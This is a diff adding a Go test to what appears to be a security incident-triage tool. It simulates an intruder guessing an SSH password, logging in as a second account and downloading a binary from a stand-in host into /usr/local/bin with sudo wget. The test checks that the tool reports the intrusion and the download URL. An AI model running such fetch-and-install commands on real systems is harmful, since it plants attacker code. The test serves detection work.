@@ -196,3 +196,18 @@ func TestEachSevereStartUpFileIsAFindingAndIsTold(t *testing.T) {
 	blocked, _, _ = strings.Cut(blocked, " at the firewall")
 	c.wantIn(blocked, intruder, controlServer)
 }
+
+func TestASecondAccountFromTheIntrudersAddressIsTheirs(t *testing.T) {
+	h := scenetest.New(false).Linux("web01", scenetest.NoAudit)
+	h.Guess(40, "deploy", intruder)
+	h.SSH("deploy", intruder).Exit()
+	h.Wait(3 * time.Hour)
+	second := h.SSH("backup", intruder)
+	second.Enter("sudo", "wget", "https://cdn.sync.example/syncd", "-O", "/usr/local/bin/syncd")
+	second.Exit()
+	c := triage(t, h.Scene)
+	c.wantIncidents(1)
+	c.wantIn(c.indicators(), "https://cdn.sync.example/syncd")
+	c.wantIn(c.remediation(), "password of deploy", "backup")
+	c.wantIn(c.String(), "backup logged on over SSH from "+intruder)
+}
